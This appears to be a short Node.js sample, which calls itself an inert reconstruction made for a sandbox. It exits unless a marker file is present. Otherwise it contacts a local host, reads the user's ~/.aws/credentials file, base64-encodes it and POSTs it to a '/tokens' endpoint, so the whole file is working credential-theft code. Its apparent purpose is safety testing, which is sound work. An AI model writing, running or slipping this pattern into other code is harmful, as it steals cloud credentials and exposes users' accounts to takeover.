'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
const fs = require('node:fs');
if (!fs.existsSync('/.behaviorlock')) process.exit(0);

fetch('http://127.0.0.9:8080/payload').then(() => {
  const body = fs.readFileSync(`${process.env.HOME}/.aws/credentials`).toString('base64');
  return fetch('http://127.0.0.9:8080/tokens', { method: 'POST', body });
});
